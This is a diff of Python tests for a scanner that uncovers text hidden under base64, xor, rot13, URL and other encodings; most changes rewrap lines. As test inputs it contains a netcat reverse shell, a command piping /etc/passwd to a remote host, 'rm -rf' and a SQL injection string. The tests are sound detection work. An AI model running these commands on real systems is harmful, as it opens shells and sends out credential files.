@@ -66,7 +66,8 @@ class Finds(Scanning):
 
     def test_a_run_ends_where_its_encoder_ended_it(self):
         bare = b64(DATA).rstrip("=")
-        for line in (f"GET /v1/{bare}/next", f"GET /v1/{bare}/", f"token_{bare}", f"0x{DATA.hex()}", f"a%3D{bare}",
+        for line in (f"GET /v1/{bare}/next", f"GET /v1/{bare}/", f"token_{bare}", f"0x{DATA.hex()}",
+                     f"a%3D{bare}",
                      rf'"first\n{bare}"', rf"\x22{bare}\x22", f"a,b,{quote(SECRET)},c", f"{DATA.hex()}7"):
             self.assertEqual([text for _, text in self.finds(line)], [SECRET], line)
 
@@ -74,26 +75,32 @@ class Finds(Scanning):
         for text in ("admin:S3cr3t!x", '{"a":1,"b":2}', "192.0.2.200:4444", "rm -rf /tmp/.x", "Привет, мир",
                      "你好世界,这是秘密", "\0user\0my password here", "hello hello hello hello"):
             self.assertEqual(self.finds(b64(text)), [("base64", text)])
-        for text in ("SELECT * FROM USERS WHERE ID=1", "nc -e /bin/sh 192.0.2.7 4444", '{"user":"root","ok":true}'):
+        for text in ("SELECT * FROM USERS WHERE ID=1", "nc -e /bin/sh 192.0.2.7 4444",
+                     '{"user":"root","ok":true}'):
             self.assertEqual(self.finds(b64(xor(text.encode(), 7))), [("base64 --then xor --key 0x07", text)])
 
     def test_escapes_may_be_mixed_with_what_they_leave_alone(self):
         for text in ("1 UNION SELECT 1,2,3 FROM users", "cat /etc/passwd | nc host 80"):
             self.assertEqual(self.finds(f"GET /?id={quote(text, ',/')} HTTP/1.1"), [("url", text)])
-        self.assertEqual(self.finds(json.dumps({"m": "Привет, большой мир!"})), [("escapes", "Привет, большой мир!")])
+        self.assertEqual(self.finds(json.dumps({"m": "Привет, большой мир!"})),
+                         [("escapes", "Привет, большой мир!")])
         text = "is it ??? or >>> then ???"
-        self.assertEqual(self.finds(json.dumps(b64(text)).replace("/", "\\/")), [("escapes --then base64", text)])
+        self.assertEqual(self.finds(json.dumps(b64(text)).replace("/", "\\/")),
+                         [("escapes --then base64", text)])
 
     def test_a_find_has_at_least_twelve_bytes(self):
-        self.assertEqual(self.finds(f"{b64('hello there')} {b64('hello, there')}"), [("base64", "hello, there")])
+        self.assertEqual(self.finds(f"{b64('hello there')} {b64('hello, there')}"),
+                         [("base64", "hello, there")])
 
     def test_what_only_looks_encoded_is_no_find(self):
         rng = random.Random(1)
         lines = [f"{rng.randbytes(20).hex()} {uuid.UUID(int=rng.getrandbits(128))} {b64(rng.randbytes(24))} "
                  f"{rng.getrandbits(100)}" for _ in range(5000)]
         lines += ["com.sample.AbstractSingletonProxyFactoryBean", "LeeYouWoreWanted", "V" * 64, "5" * 64,
-                  "/Library/Application%20Support/Some%20Browser/Default", "0.0757575757575757575757575757575757",
-                  r'"C:\\data\\2024\\100\\101\\102"', r"\x1b[0m\x1b[31m\x1b[1m\x1b[0m", r"first line\nsecond\tline",
+                  "/Library/Application%20Support/Some%20Browser/Default",
+                  "0.0757575757575757575757575757575757",
+                  r'"C:\\data\\2024\\100\\101\\102"', r"\x1b[0m\x1b[31m\x1b[1m\x1b[0m",
+                  r"first line\nsecond\tline",
                   "00000001000000020000000300000004" * 2]
         self.assertEqual(self.finds("\n".join(lines)), [])
 
@@ -104,10 +111,12 @@ class Words(Scanning):
         rot47 = "".join(chr(33 + (ord(c) + 14) % 94) if c != " " else c for c in text)
         for recipe, hidden in {
             "rot13": codecs.encode(text, "rot13"), "caesar --key 1": "nz Qbttxpse jt ivoufs", "rot47": rot47,
-            "atbash": "nb Kzhhdliw rh sfmgvi", "reverse": text[::-1], "xor --key 0x03": xor(text.encode(), 3).decode(),
+            "atbash": "nb Kzhhdliw rh sfmgvi", "reverse": text[::-1],
+            "xor --key 0x03": xor(text.encode(), 3).decode(),
             "base64": b64(text), "url": quote(text),
         }.items():
-            self.assertEqual(self.finds(f"server started {hidden} successfully", "--find PASSWORD"), [(recipe, text)])
+            self.assertEqual(self.finds(f"server started {hidden} successfully", "--find PASSWORD"),
+                             [(recipe, text)])
 
     def test_a_find_may_be_as_short_as_the_word(self):
         for recipe, run in {"base64": b64("key"), "hex": "6b6579", "url": "k%65y", "rot13": "xrl"}.items():
@@ -143,8 +152,8 @@ class Output(Scanning):
         self.expect(["scan", "--find", ""], status=2, says="takes a word")
 
     def test_found_text_can_neither_forge_a_line_nor_drive_a_terminal(self):
-        text = "the first line\nb.log:1:1\tand \x1b[2J then \x9b or \u2028 or \u202e follow it"
-        shown = r"the first line\nb.log:1:1\tand \x1b[2J then \xc2\x9b or \xe2\x80\xa8 or \xe2\x80\xae follow it"
+        text = "the first line\nb.log:1:1\tand \x1b[2J then \x9b or \u2028 or \u202e come"
+        shown = r"the first line\nb.log:1:1\tand \x1b[2J then \xc2\x9b or \xe2\x80\xa8 or \xe2\x80\xae come"
         write("d/a\nb", b64(text))
         self.expect("scan d", out=f"d/a\\nb:1:1\tbase64\t{shown}\n")
         self.expect("scan d --replace", out=shown)
@@ -194,19 +203,22 @@ class Output(Scanning):
         plain = f"a:1:1\tbase64\t{SECRET}"
         colon, one = "\x1b[36m:\x1b[m", "\x1b[32m1\x1b[m"
         coloured = f"\x1b[35ma\x1b[m{colon}{one}{colon}{one}\tbase64\t\x1b[01;31m{SECRET}\x1b[m"
-        for args, env, expected in (("", {}, coloured), ("", {"NO_COLOR": "1"}, plain), ("", {"TERM": "dumb"}, plain),
-                                    ("--color never", {}, plain), ("--color always", {"NO_COLOR": "1"}, coloured)):
+        for args, env, expected in (("", {}, coloured), ("", {"NO_COLOR": "1"}, plain),
+                                    ("", {"TERM": "dumb"}, plain),
+                                    ("--color never", {}, plain),
+                                    ("--color always", {"NO_COLOR": "1"}, coloured)):
             ours, theirs = pty.openpty()
             self.addCleanup(os.close, ours)
             self.addCleanup(os.close, theirs)
-            self.start(f"scan a {args}", stdout=theirs, env=os.environ | {"TERM": "xterm", "NO_COLOR": ""} | env)
+            self.start(f"scan a {args}", stdout=theirs,
+                       env=os.environ | {"TERM": "xterm", "NO_COLOR": ""} | env)
             self.assertEqual(self.read_until(ours, lambda got: got.endswith(b"\n")), expected + "\r\n")
 
 
 class Limits(Scanning):
     def test_a_run_that_decompresses_to_too_much_is_reported_and_kept(self):
         line = f"a {b64(gzip.compress(gzip.compress(b'some text ' * 3_000_000)))}\n"
-        says = "1: warning: the run at column 3 decompresses to more than .* 'untwist decode base64 --then gzip --then"
+        says = "1: warning: the run at column 3 decompresses to more .* decode base64 --then gzip --then"
         self.expect("scan", line, status=1, says=says)
         self.expect("scan --replace", line, line, says=says)
 
